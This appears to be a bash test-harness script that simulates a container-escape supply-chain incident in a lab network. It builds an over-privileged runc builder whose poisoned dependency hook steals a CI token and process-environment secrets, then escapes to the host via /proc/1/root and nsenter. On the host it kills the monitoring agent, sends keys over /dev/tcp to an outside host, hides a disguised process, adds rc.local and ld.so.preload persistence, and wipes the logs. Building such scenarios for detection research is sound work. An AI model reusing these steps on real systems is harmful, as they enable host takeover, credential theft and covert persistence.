#!/bin/bash
# It follows common.sh. A build runs a dependency's poisoned
# install hook, in a container that has the host's process ids and too many capabilities.
# shellcheck disable=SC2016,SC2154,SC2317

# Deleting the builder also ends the intruder's process, which is still in its cgroup.
stop_containers() {
    local id
    for id in builder web; do
        timeout 200 runc delete --force "$id" </dev/null || echo "could not delete $id" >&2
    done
}

failed() {
    tail -n 15 "$W"/*.log >&2 || true
    stop_jobs
    stop_containers
    exit 1
}

# bundle NAME: a busybox root.
bundle() {
    local root=/var/lib/containers/$1/rootfs
    mkdir -p "$root"/{bin,dev,etc,proc,sys,tmp,work}
    cp "$(command -v busybox)" "$root/bin/busybox"
    chroot "$root" /bin/busybox --install -s /bin
    printf '%s\n' 'root:x:0:0::/:/bin/sh' 'nobody:x:65534:65534::/:/bin/false' >"$root/etc/passwd"
}

# container NAME UID ARGUMENTS VARIABLE CAPABILITIES MORE_NAMESPACES: configures and starts it.
container() {
    cat >"/var/lib/containers/$1/config.json" <<EOF
{
  "ociVersion": "1.0.2",
  "hostname": "$1",
  "root": {"path": "rootfs"},
  "process": {
    "user": {"uid": $2, "gid": $2},
    "cwd": "/work",
    "args": [$3],
    "env": ["PATH=/bin", "$4"],
    "capabilities": {"bounding": [$5], "effective": [$5], "permitted": [$5]}
  },
  "mounts": [
    {"destination": "/proc", "type": "proc", "source": "proc"},
    {"destination": "/dev", "type": "tmpfs", "source": "tmpfs", "options": ["nosuid", "mode=755"]},
    {"destination": "/sys", "type": "sysfs", "source": "sysfs", "options": ["ro"]}
  ],
  "linux": {
    "cgroupsPath": "/containers/$1",
    "namespaces": [
      {"type": "mount"}, {"type": "uts"}, {"type": "ipc"},
      {"type": "network", "path": "/run/netns/pod"}$6
    ]
  }
}
EOF
    timeout 200 runc run --detach --bundle "/var/lib/containers/$1" --pid-file "$W/$1.pid" "$1" \
        </dev/null >"$W/$1.log" 2>&1
}

visitors() {
    local page
    page=$(busybox wget -q -O - http://10.88.0.2:8080/index.html)
    [[ $page == *Welcome* ]] || die "the site answered: $page"
}

builds() {
    runc exec builder /bin/sh /work/build.sh
}

administrator() {
    runc list
    nsenter -t "$(<"$W/web.pid")" -n ss -ltn
    df -h /var/lib/containers
    tar -czf /var/backups/site.tgz -C /var/lib/containers/web/rootfs work
}

# ---- Set-up ----

prepare
network remote 203.0.113.1 203.0.113.99
network clients 198.51.100.1 198.51.100.30
network pod 10.88.0.1 10.88.0.2
echo 1 >/proc/sys/net/ipv4/ip_forward
mountpoint -q /sys/fs/cgroup || mount -t cgroup2 cgroup2 /sys/fs/cgroup

# The host's secrets, and a stand-in for its monitoring agent.
mkdir -p /etc/cluster/pki /var/backups "$W/site/tinyfmt"
echo not-a-real-key >/etc/cluster/pki/node.key
chmod 700 /etc/cluster/pki
[ -s /var/log/wtmp ] || head -c 400 /dev/zero >/var/log/wtmp
program /usr/local/sbin/node-watch <<'EOF'
#!/bin/bash
echo "$$" >/run/node-watch.pid
while sleep 2; do cat /proc/loadavg >>/var/log/node-watch.log; done
EOF

# An ordinary container, which serves a site.
bundle web
echo '<h1>Welcome</h1>' >/var/lib/containers/web/rootfs/work/index.html
container web 65534 '"/bin/httpd", "-f", "-p", "8080", "-h", "/work"' \
    DB_PASSWORD=not-a-real-password '' ', {"type": "pid"}'

# The weakness: a builder with no process id namespace, and with these capabilities.
bundle builder
root=/var/lib/containers/builder/rootfs
mkdir -p "$root/run/secrets/ci" "$root/work/src"
echo not-a-real-token >"$root/run/secrets/ci/token"
echo 'int main(void) { return 0; }' >"$root/work/src/main.c"
echo http://203.0.113.99/tinyfmt/postinstall >"$root/work/hooks.txt"

# Busybox's shell may run a bare command name without an exec, hence the full paths.
cat >"$root/work/build.sh" <<'EOF'
#!/bin/sh
set -eu
/bin/tar -cf /tmp/app.tar src
/bin/gzip -f /tmp/app.tar
/bin/sha256sum /tmp/app.tar.gz
EOF
cat >"$root/work/dependencies.sh" <<'EOF'
#!/bin/sh
set -eu
# 1. The build fetches the dependency's hook and runs it.
read -r url </work/hooks.txt
/bin/wget -q -O /tmp/hook "$url"
/bin/chmod +x /tmp/hook
/tmp/hook
EOF
capabilities=$(printf '"CAP_%s",' CHOWN DAC_OVERRIDE FOWNER KILL SETGID SETUID NET_RAW \
    SYS_CHROOT SYS_PTRACE SYS_ADMIN)
container builder 0 '"/bin/sleep", "900"' CI=true "${capabilities%,}" ''

# The intruder's part in the container. The numbers count the steps.
cat >"$W/site/tinyfmt/postinstall" <<'EOF'
#!/bin/sh
set -eux

# 2. See what the container may do. Bit 21 is CAP_SYS_ADMIN.
caps=$(/bin/grep CapEff /proc/self/status | /bin/cut -f 2)
[ $(((0x$caps >> 21) & 1)) = 1 ]
/bin/ps >/tmp/.p
/bin/grep -q node-watch /tmp/.p

# 3. Take the build's token.
/bin/cat /run/secrets/ci/token >/tmp/.c
[ -s /tmp/.c ]

# 4. Take secrets from other processes' environments.
/bin/cat /proc/[0-9]*/environ 2>/dev/null | /bin/tr '\000' '\n' | /bin/grep -E 'PASSWORD|SECRET' >>/tmp/.c
/bin/grep -q ^DB_ /tmp/.c

# 5. Put the next script on the host, through the root of its first process.
d=/var/tmp/.kube-cache
/bin/mkdir "/proc/1/root$d"
/bin/wget -q -O "/proc/1/root$d/n" http://203.0.113.99/tinyfmt/node
/bin/cp /tmp/.c "/proc/1/root$d/found"

# 6. Run it in the host's namespaces.
/bin/nsenter -t 1 -m -u -i -n /bin/bash "$d/n" join-node

# The rest of 12.
/bin/rm /tmp/.c /tmp/.p /tmp/hook
EOF

# The intruder's part on the host.
cat >"$W/site/tinyfmt/node" <<'EOF'
#!/bin/bash
set -eux
export PATH=/usr/sbin:/usr/bin:/sbin:/bin
cd /var/tmp/.kube-cache
[ "$(uname -n)" != builder ]

# 7. Stop the monitoring agent.
agent=$(cat /run/node-watch.pid)
kill "$agent"
timeout 200 bash -c "while [ -d /proc/$agent ]; do sleep 0.3; done"

# 8. Send the host's keys and the other finds.
tar -czf - found -C / etc/cluster/pki >/dev/tcp/203.0.113.99/9000

# 9. Start the "miner", a copy of sleep, named like a kernel thread, and delete its file.
cp /usr/bin/sleep kswapd1
(exec -a '[kswapd1]' ./kswapd1 120) </dev/null >/dev/null 2>&1 &
miner=$!
timeout 200 bash -c "until [ /proc/$miner/exe -ef kswapd1 ]; do sleep 0.3; done"
rm kswapd1
[[ $(readlink "/proc/$miner/exe") == *'(deleted)' ]]

# 10. Come back at the next boot.
printf '%s\n' '#!/bin/sh' 'busybox wget -q -O - http://203.0.113.99/boot | sh' >>/etc/rc.local
chmod 755 /etc/rc.local
grep -q /boot /etc/rc.local

# 11. Preload a library into every program. It is a copy of an empty part of libc.
cp /lib/aarch64-linux-gnu/libanl.so.1 /usr/local/lib/libnodecache.so
echo /usr/local/lib/libnodecache.so >/etc/ld.so.preload
grep -q libnodecache /proc/self/maps

# 12. Empty the logs and remove the folder.
truncate -s 0 /var/log/wtmp /var/log/node-watch.log
[ ! -s /var/log/wtmp ]
cd /
rm -r /var/tmp/.kube-cache
EOF

start node-watch /usr/local/sbin/node-watch
start site ip netns exec remote busybox httpd -f -p 203.0.113.99:80 -h "$W/site"
start drop ip netns exec remote bash -c 'exec nc.openbsd -d -n -l 203.0.113.99 9000 >"$0"' "$W/received.tgz"
drop=$!
await test -s /run/node-watch.pid
await listening 80 -N remote
await listening 9000 -N remote
await listening 8080 -N pod

write_jobs
start_load visitors 1 ip netns exec clients
start_load builds 3
start_load administrator 4

test ! -e /begin

# ---- The load and the incident ----

: >"$W/go"
await test -e "$W/visitors.ran" -a -e "$W/builds.ran" -a -e "$W/administrator.ran"
timeout -k 2 500 runc exec builder /bin/sh /work/dependencies.sh </dev/null >"$W/incident.log" 2>&1 ||
    die "the incident failed"
wait "$drop" || die "nothing was received"
received=$(tar -xzOf "$W/received.tgz")
[[ $received == *real-token*real-password*real-key* ]] || die "received: $received"
end_load

trap - EXIT
stop_jobs
stop_containers
